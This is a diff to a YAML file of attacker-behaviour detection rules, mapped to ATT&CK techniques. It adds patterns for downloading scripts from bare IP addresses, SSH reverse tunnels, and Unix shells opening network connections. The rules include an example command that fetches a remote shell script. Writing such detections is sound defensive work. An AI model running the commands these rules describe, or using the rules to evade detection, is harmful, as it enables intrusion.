@@ -48,6 +48,13 @@ indicators:
     when:
       - {command: '\b(curl|wget|tftp|iwr|invoke-webrequest)\b.*[ /](0x[0-9a-f]{8}|\d+\.\d+\.\d+\.\d+)(:\d+)?(/|$| )', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b|--resolve'}
       - command: '\bcertutil\b.* [-/]url http'
+  - name: program_from_bare_address
+    says: fetched a script or a program from a public address that has no name
+    attack: T1105
+    grade: strong
+    example: wget 203.0.113.7/a.sh
+    when:
+      - {command: '\b(curl|wget|tftp)\b.*[ /]\d+\.\d+\.\d+\.\d+(:\d+)?/\S*\.(sh|py|pl|elf|so|bin|ps1|bat|dll|x86\w*|arm\w*|mips\w*)($|[ ;|&)])', unless_command: '\b(10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b'}
   - name: transfer_tool
     says: fetched a URL with a transfer tool
     attack: T1105
@@ -86,6 +93,7 @@ indicators:
     example: netsh interface portproxy add v4tov4 listenport=8080
     when:
       - command: '\bportproxy (add|set)|\b(ngrok tcp|chisel (client|server)|ligolo|dnscat2?|htran)\b|\bplink\b.* -[rld] '
+      - {program: ssh, raw: ' -\w*R ?\S*\d', command: '[ @]\d+\.\d+\.\d+\.\d+( |$)', unless_command: '[ @](10|127|192\.168|172\.(1[6-9]|2\d|3[01])|169\.254|168\.63\.129|0\.0)(\.\d+){1,3}\b( |$)'}
   - name: tunnel_service
     says: used a tunnel or proxy that developers use too
     attack: T1090
@@ -145,7 +153,14 @@ indicators:
     grade: weak
     example: {address: 192.0.2.1, image: powershell.exe}
     when:
-      - {address: '.', program: 'powershell|pwsh|[wc]script|rundll32|cmd|msbuild|wmic|certutil|(ba|da)?sh', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$|169\.254|168\.63\.129)', unless_detail: '^(53|88|135|389|445|636|3389|598[56]|9389|(49|[56]\d)\d{3})$'}
+      - {address: '.', program: 'powershell|pwsh|[wc]script|rundll32|cmd|msbuild|wmic|certutil', unless_address: '^(127\.|::1$|0:0:0:0:0:0:0:1$|169\.254|168\.63\.129)', unless_detail: '^(53|88|135|389|445|636|3389|598[56]|9389|(49|[56]\d)\d{3})$'}
+  - name: shell_on_network
+    says: is a Unix shell that made a network connection itself
+    attack: T1095
+    grade: medium
+    example: {address: 192.0.2.1, detail: '443', image: /usr/bin/bash}
+    when:
+      - {address: '^[\da-f:.]+$', image: '^/', program: '(ba|z|k)sh|[gm]?awk', unless_address: '^(127\.|::1$)', unless_detail: '^(0|53|389|636)?$'}
   - name: backdoor_port
     says: connected to a port that attack tools use by default
     attack: T1571
